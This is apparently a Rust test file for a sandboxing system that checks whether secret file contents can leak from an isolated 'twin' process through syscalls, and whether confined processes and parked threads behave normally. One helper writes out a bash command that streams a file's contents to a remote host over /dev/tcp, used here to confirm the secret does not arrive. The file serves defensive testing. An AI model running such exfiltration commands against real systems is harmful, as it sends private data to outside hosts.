//! Calls that could give a twin the secret, or change what its process does.

use rustix::event::epoll;

use super::*;

pub fn trials() -> Vec<Trial> {
    trials![with_twins: what_the_kernel_skips_is_not_copied,
        a_process_behaves_as_it_would_alone,
        a_parked_thread_is_not_interrupted,
    ]
}

fn long_secret() {
    file("vault/long", &"Q".repeat(256), ROOT, 0o644);
}

fn what_the_kernel_skips_is_not_copied() {
    long_secret();
    fs::write("public", "Q".repeat(256)).unwrap();
    let sent = |case: &str, path: &str| {
        arrives(ROOT, &format!("bash -c 'exec stale {case} {path} > /dev/tcp/{FAR}/{PORT}'"))
    };
    let shows = |bytes: &[u8]| bytes.windows(3).any(|three| three == b"QQQ");
    assert!(shows(&sent("entries", "public")) && shows(&sent("truncated", "public")));
    let entries = sent("entries", "vault/long");
    assert!(!entries.is_empty() && !shows(&entries), "{entries:?}");
    assert_eq!(sent("truncated", "vault/long"), b"");
}

fn a_process_behaves_as_it_would_alone() {
    long_secret();
    assert!(can(ROOT, "stale unheard vault/long"));
    assert!(can(ROOT, "stale nested vault/long > kept; cmp kept vault/long"));
    assert!(can(ROOT, "stale switched vault/long > resumed; cmp resumed vault/long"));
}

/// The kernel ends this wait with `EINTR` at any stop.
fn a_parked_thread_is_not_interrupted() {
    let work = || {
        let (from, mut to) = io::pipe()?;
        let waiter = std::thread::spawn(move || {
            let poll = epoll::create(epoll::CreateFlags::empty())?;
            epoll::add(&poll, &from, epoll::EventData::new_u64(0), epoll::EventFlags::IN)?;
            let mut events = Vec::with_capacity(1);
            epoll::wait(&poll, rustix::buffer::spare_capacity(&mut events), None)
        });
        eventually("it waits", || {
            sh(ROOT, "grep -qE '^(232|281|441) ' /proc/$PPID/task/*/syscall")
        });
        learn("vault/key")?;
        send(REPORT)?;
        to.write_all(b".")?;
        check(waiter.join().unwrap() == Ok(1)).and_then(|()| fs::write("woken", ""))
    };
    assert_eq!(gets(ROOT, work), REPORT);
    assert!(exists("woken"));
}
